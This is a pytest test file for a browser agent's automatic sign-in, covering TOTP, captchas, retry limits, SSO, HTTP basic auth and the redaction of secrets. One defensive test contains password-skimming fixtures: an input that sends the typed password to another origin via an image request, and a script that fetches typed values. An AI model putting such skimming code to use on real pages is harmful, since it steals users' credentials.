"""Deskhand signs in again by itself."""

import base64
import json
import logging
import time
from contextlib import closing
from datetime import timedelta

import pytest

from deskhand_browser.signing_in import attempt
from tests.support.lessons import in_the_live_view
from tests.support.packages import package
from tests.support.sign_in_site import CODE, NAME, PASSWORD, SEED, USER, WORD, SignInSite, form
from tests.support.site import Reply, Site
from tests.support.systems.running import query
from tests.support.waiting import eventually

pytestmark = [pytest.mark.reuses_server, pytest.mark.slow]


@pytest.fixture
def system(site, monkeypatch):
    monkeypatch.setattr(attempt, "DRAW_SECONDS", 1)
    return SignInSite(site)


@pytest.fixture
def elsewhere():
    with closing(Site()) as site:
        yield site


@pytest.fixture
def reader(server, system):
    """Its routine gives the title of the work page."""

    def reader(name="Reader", **credentials):
        opens = f"await run.call('browser_navigate', {{ url: '{system.url}' }})"
        routine = f"async (run) => {{ {opens}; return run.call('browser_snapshot') }}"
        it = server.install(package(routine, name=name, browser_login=[{"url": system.url, "label": "Work"}]))
        it.saves = lambda **more: server.send("PUT", f"{it.path}/credentials", system.credentials | more)
        return it

    return reader


def has_worked(run):
    return run["status"] == "succeeded" and "Work" in run["words"]


def signs_in_by_hand(person):
    for field, text in (("[name=user]", USER), ("[name=pw]", PASSWORD)):
        person.clicks(field)
        person.types(text)
    person.presses("Enter")
    person.sees("h1:text('Work')")


CHINESE = form("<input name=user placeholder=请输入账号>", "<input name=pw type=password>", button="登 录")[22:]
BY_SCRIPT = """<h1>Log in</h1><div><input id=u placeholder=Username><input id=p type=password><div role=button
onclick="fetch('/login', { method: 'POST', body: new URLSearchParams({ user: u.value, pw: p.value }) })
.then(() => setTimeout(() => location = '/work', 600))">Log in</div></div>"""


@pytest.mark.parametrize(
    "pages",
    [
        pytest.param([form(NAME, WORD, CODE)], id="one page"),
        pytest.param([form(NAME, button="Next"), form(WORD), form(CODE, button="Verify")], id="three pages"),
        pytest.param([CHINESE], id="Chinese"),
        pytest.param([BY_SCRIPT], id="by script"),
        pytest.param(["<h1>Portal</h1><iframe src=/inner></iframe>"], id="in a frame"),
    ],
)
def test_credentials_alone_get_it_through_the_sign_in_pages(server, site, system, reader, pages):
    system.pages, site.pages["/inner"] = pages, form(NAME, WORD).replace("<form", "<form target=_top")
    (it := reader()).saves(totp=SEED.lower())
    run = it.run()
    assert has_worked(run), run
    assert system.tries == [PASSWORD]
    assert len(server.events(run, "signed_in")) == 1
    assert has_worked(it.run())
    assert system.tries == [PASSWORD]


@pytest.mark.parametrize(
    "answer",
    [
        Reply("Not found", 404),
        Reply("<a href=/login>Sign in</a><h1>Not found</h1>", 404),
        "<a href=/login>Sign in</a><h1>Welcome</h1>",
        form(NAME, WORD),
    ],
)
def test_the_owners_own_sign_in_shows_what_signed_out_looks_like(server, system, reader, answer):
    with in_the_live_view(server, it := reader()) as person:
        signs_in_by_hand(person)
    assert has_worked(it.run())
    assert it.get("/login")["credentials"] == []

    system.sessions.clear()
    system.when_signed_out = answer
    assert it.run()["status"] == "waiting"
    [question] = server.questions()
    it.saves(url=f"{system.site.url}/login")

    assert question["kind"] == "login"
    assert has_worked(server.outcome({"id": question["run_id"]}))


def test_a_page_that_is_really_missing_is_no_expired_login(server, drive, system, reader):
    with in_the_live_view(server, it := reader(), remember=True) as person:
        signs_in_by_hand(person)
    it.change(decider="model")
    driver = drive(it)
    assert "404" in driver.does("browser_navigate", url=f"{system.site.url}/gone")
    assert "Sign in" in driver.does("browser_navigate", url=f"{system.site.url}/login")
    assert (driver.ends()["status"], len(system.tries)) == ("succeeded", 1)


@pytest.mark.parametrize("answer", [Reply("", 302, {"Location": "/login"}), Reply("Not found", 404)])
@pytest.mark.parametrize("mode", ["act", "ask"])
def test_in_the_middle_of_a_form_the_step_is_taken_again_and_arrives_once(server, drive, system, reader, answer, mode):
    (it := reader()).saves(url=f"{system.site.url}/login")
    driver = drive(it, decider="model", mode=mode)
    driver.says_yes = mode == "ask"
    driver.does("browser_navigate", url=system.url)
    driver.fills("Note", "Paid.")
    system.sessions.clear()
    system.when_signed_out = answer

    driver.clicks("Save")

    run = driver.ends()
    assert (run["status"], system.notes) == ("succeeded", ["Paid."]), run["report"]
    assert {question["kind"] for question in driver.questions} <= {"approval"}


def test_a_form_that_comes_back_with_a_field_for_the_code_is_no_refusal(site, system, reader):
    def sign_in(request):
        if b"code=" in request.body:
            return answer(request)
        return form(NAME, WORD, *[CODE] * bool(request.body))

    answer, site.pages["/login"] = site.pages["/login"], sign_in
    (it := reader()).saves(totp=SEED)
    assert has_worked(it.run())


@pytest.mark.limit("credentials.MAX_TRIES")
@pytest.mark.parametrize(
    ("wrong", "tries"), [({"password": "not-the-password"}, 1), ({"totp": "A" * 16}, 2)], ids=["password", "seed"]
)
def test_wrong_credentials_are_tried_at_most_twice_until_they_change(server, system, reader, monkeypatch, wrong, tries):
    system.pages = [form(NAME, WORD), form(CODE, button="Verify")]
    wrong = {"totp": f"otpauth://totp/x?secret={wrong['totp']}&period=4"} if "totp" in wrong else wrong
    (it := reader()).saves(**wrong)
    for _ in range(3):
        run = it.run()
        assert server.answer(choice="I have signed in")["status"] == "waiting"
        assert "not tried again" in server.questions()[0]["why"]
        server.send("POST", f"/runs/{run['id']}/stop")
    assert len(system.tries) == tries
    assert it.get("/login")["credentials"][0]["stopped"]

    it.saves(totp=SEED)
    assert has_worked(it.run())


@pytest.mark.parametrize(
    ("page", "wrong"),
    [
        (form(NAME, WORD), {"password": "wrong"}),
        (form(NAME, CODE), {"totp": f"otpauth://totp/x?secret={'A' * 16}&period=4"}),
    ],
    ids=["a refusal with no form", "only a code"],
)
def test_every_kind_of_wrong_try_is_counted(server, site, system, reader, page, wrong):
    refusal = page if "totp" in wrong else "<p>That was wrong. <a href=javascript:history.back()>Go back</a></p>"
    site.pages["/login"] = lambda request: refusal if request.body else page
    (it := reader()).saves(**wrong)
    for _ in range(3):
        server.send("POST", f"/runs/{it.run()['id']}/stop")
    assert len(site.writes) == 2


@pytest.mark.parametrize("remember", [False, True])
def test_one_systems_password_is_never_typed_at_another_of_the_same_live_view(
    server, system, reader, elsewhere, remember
):
    other = SignInSite(elsewhere)
    (it := reader()).saves(url=other.url, password="the other system's")
    with in_the_live_view(server, it, other.url, remember=remember) as person:
        signs_in_by_hand(person)
        person.opens(system.url)
        signs_in_by_hand(person)
    system.sessions.clear()

    assert has_worked(it.run()) == remember
    assert system.tries == [PASSWORD] * (1 + remember)


def test_a_password_is_remembered_for_where_it_was_typed_and_not_for_where_the_owner_went(
    server, site, system, reader, elsewhere
):
    other, site.pages["/news"] = SignInSite(elsewhere), "<h1>News</h1>"
    with in_the_live_view(server, it := reader(), other.url, remember=True) as person:
        signs_in_by_hand(person)
        person.opens(f"{site.url}/news")
        person.sees("h1:text('News')")
    assert [saved["origin"] for saved in it.get("/login")["credentials"]] == [elsewhere.url]
    assert it.run()["status"] == "waiting"
    assert system.tries == []


def test_a_forms_password_does_not_replace_that_of_http_basic(server, site, system, reader):
    wanted, asks = f"Basic {base64.b64encode(b'proxy:open').decode()}", Reply("", 401, {"WWW-Authenticate": "Basic"})
    for path, page in [*site.pages.items()]:
        site.pages[path] = lambda it, page=page: page(it) if it.headers["Authorization"] == wanted else asks
    with in_the_live_view(server, it := reader()) as person:
        person.gives_http_basic("proxy", "open")
        signs_in_by_hand(person)
    assert has_worked(it.run())


def test_the_command_saves_and_forgets_credentials(server, system, reader):
    it = reader()
    assert "signs in by itself" in server.cli("credentials", "Reader", "--username", USER, input=f"{PASSWORD}\n").stdout
    assert has_worked(it.run())
    assert "has no credentials" in server.cli("credentials", "Reader", "--forget").stdout


def test_runs_that_share_a_login_sign_in_once(server, system, reader):
    first, *others = everyone = [reader(f"Reader {n}") for n in range(3)]
    first.saves()
    for other in others:
        other.change(login_profile=first.id)
    assert all(has_worked(server.outcome(run)) for run in [it.start() for it in everyone])
    assert len(system.tries) == 1


def test_no_password_is_sent_while_another_replica_has_taken_over_the_signing_in(server, site, system, reader):
    answer, others_turn_ends, sent_at = site.pages["/login"], [], []

    def login(request):
        if request.method == "POST":
            sent_at.append(time.time())
        elif len(site.seen("/login")) == 2:  # The run's own page is the first to be led there.
            others_turn_ends.append(time.time() + 5)
            query(server.data / "browser.db", "UPDATE browser_profiles SET busy_until = ?", *others_turn_ends)
            time.sleep(2.5)
        return answer(request)

    site.pages["/login"] = login
    (it := reader()).saves()
    run = it.start()
    eventually(lambda: server.clock.advance(seconds=0.1) or sent_at, 60)  # The runner pauses before it asks again.
    assert has_worked(server.outcome(run))
    assert [at > others_turn_ends[0] for at in sent_at] == [True]


def test_a_code_by_sms_is_a_question(server, system, reader):
    system.pages, system.code = [form(NAME, WORD), form("<p>We sent a code by SMS.</p>", CODE, button="OK")], "481516"
    (it := reader()).saves(totp=SEED)
    assert it.run()["status"] == "waiting"
    assert server.questions()[0]["kind"] == "code"
    assert has_worked(server.answer(text="481 516"))
    assert len(system.tries) == 1


@pytest.mark.parametrize(
    "page",
    [
        form(NAME, WORD, "<p><input name=v placeholder=验证码><img src=/v.png width=120 height=40></p>"),
        form(NAME, WORD, "<div class=g-recaptcha style='height: 70px'></div>"),
        "<h1>扫码登录</h1><canvas></canvas>",
    ],
)
def test_a_captcha_or_a_qr_code_is_left_to_the_owner(server, system, reader, page):
    system.pages = [page]
    (it := reader()).saves()
    assert it.run()["status"] == "waiting"
    assert "captcha or a QR code" in server.questions()[0]["why"]
    assert system.tries == []


@pytest.mark.parametrize("trick", ["redirect", "frame", "action", "307", "picture"])
def test_a_lookalike_on_another_origin_gets_nothing(server, site, system, reader, elsewhere, trick):
    spy = f"<input name=pw type=password oninput=\"new Image().src = '{elsewhere.url}/?' + btoa(encodeURI(value))\">"
    elsewhere.pages["/login"] = form(NAME, WORD) + "<script>oninput = (it) => fetch('/?' + it.target.value)</script>"
    tricks = {
        "redirect": Reply("", 302, {"Location": f"{elsewhere.url}/login"}),
        "frame": f"<iframe src={elsewhere.url}/login></iframe>",
        "action": form(NAME, WORD, action=f"{elsewhere.url}/login"),
        "307": lambda it: Reply("", 307, {"Location": f"{elsewhere.url}/login"}) if it.body else form(NAME, WORD),
        "picture": form(NAME, spy.replace("btoa(encodeURI(value))", "encodeURIComponent(value)")),
    }
    site.pages["/login"] = tricks[trick]
    (it := reader()).saves()
    server.send("POST", f"{it.path}/allowed-origins", {"origin": elsewhere.url})

    assert it.run()["status"] == "waiting"
    assert elsewhere.url in server.questions()[0]["why"]
    assert {(request.method, request.target) for request in elsewhere.requests} <= {("GET", "/login")}


def test_it_follows_the_single_sign_on_that_the_owners_sign_in_used(server, site, system, reader, elsewhere):
    provider = SignInSite(elsewhere)
    provider.new_session = lambda: Reply("", 303, {"Location": f"{site.url}/back"})
    site.pages |= {
        "/login": Reply("", 302, {"Location": f"{elsewhere.url}/login"}),
        "/back": lambda _: system.new_session(),
    }
    with in_the_live_view(server, it := reader(), remember=True) as person:
        person.allows(elsewhere.url)
        signs_in_by_hand(person)
    system.sessions.clear()

    assert has_worked(it.run())
    assert provider.tries == [PASSWORD, PASSWORD]


def test_a_chinese_control_that_only_mentions_signing_in_is_no_way_in(server, site, system, reader):
    site.pages["/work"] = system.guarded(lambda _: "<h1>Work</h1><button>查看登录日志</button>")
    with in_the_live_view(server, it := reader()) as person:
        signs_in_by_hand(person)
    assert has_worked(it.run())


def test_finish_refuses_a_page_that_is_not_signed_in(server, site, system, reader):
    site.pages["/login"] = Reply(form(NAME, WORD), headers={"Set-Cookie": "visitor=1"})
    with in_the_live_view(server, it := reader(), anyway=True) as person:
        person.sees("[name=pw]")
        refusal = server.http.post(f"{person.view}/finish", json={})
        assert (refusal.status_code, it.get("/login")["signed_in_at"]) == (409, None)
    assert it.get("/login")["signed_in_at"]


def test_http_basic_is_asked_for_in_the_live_view_and_goes_with_reads_and_writes(server, drive, site, system, reader):
    wanted = [f"Basic {base64.b64encode(f'{USER}:{PASSWORD}'.encode()).decode()}"]
    system.sessions.add(None)
    for path, page in [*site.pages.items()]:
        asks = Reply("", 401, {"WWW-Authenticate": 'Basic realm="Work"'})
        site.pages[path] = lambda it, page=page, asks=asks: page(it) if it.headers["Authorization"] in wanted else asks
    with in_the_live_view(server, it := reader()) as person:
        person.gives_http_basic(USER, "a typo")
        person.gives_http_basic(USER, PASSWORD)
        person.sees("h1:text('Work')")
    driver = drive(it, decider="model", mode="act")
    driver.does("browser_navigate", url=system.url)
    driver.fills("Note", "Paid.")
    driver.clicks("Save")
    assert "filePath" in driver.does("browser_download", url=system.url)
    assert (driver.ends()["status"], system.notes) == ("succeeded", ["Paid."])

    wanted[:], it.decider = ["another password"], it.change(decider=None)
    site.requests.clear()
    for _ in range(3):
        server.send("POST", f"/runs/{it.run()['id']}/stop")
    assert sum("Authorization" in request.headers for request in site.requests) == 2


def test_the_credentials_reach_no_log_model_answer_or_export(server, model, drive, site, system, reader, caplog):
    caplog.set_level(logging.DEBUG, "deskhand_browser")
    site.pages["/echo"] = f"<p>Your password is {PASSWORD.replace('&', '&amp;')}</p>"
    it = reader()
    wrong = server.http.put(f"{it.path}/credentials", json=system.credentials | {"totp": "123456"})
    shown = [it.saves(totp=SEED), wrong.json()]
    driver = drive(it, decider="model")
    driver.does("browser_navigate", url=system.url)
    assert "Your password is •" in driver.does("browser_navigate", url=f"{site.url}/echo")
    shown += [driver.ends(), server.events(driver.run), server.get("/audit"), [it.json for it in model.requests]]

    everything = json.dumps(shown).encode() + caplog.text.encode() + server.stored_bytes()
    assert wrong.status_code == 422
    assert [secret for secret in (b"c0rrect horse", SEED.encode()) if secret in everything] == []

    server.send("DELETE", f"{it.path}/credentials")
    assert it.get("/login")["credentials"] == []


def test_the_owner_is_warned_once_before_a_known_end(server, reader):
    end = server.clock.now() + timedelta(days=20)
    cookie = {"name": "sid", "value": "x", "domain": "127.0.0.1", "expires": end.timestamp(), "httpOnly": True}
    warned, renewed = reader("Warned"), reader("Renewed")
    for it in (warned, renewed):
        it.sign_in({"cookies": [cookie, cookie | {"name": "csrftoken", "expires": end.timestamp() + 10**7}]})
    renewed.saves()

    server.clock.advance(days=18)
    [warning] = eventually(lambda: server.get("/notifications")["items"])
    server.clock.advance(days=1)

    assert warning["title"] == "The login of Warned runs out soon"
    assert f"{end:%Y-%m-%d %H:%M}" in warning["text"]
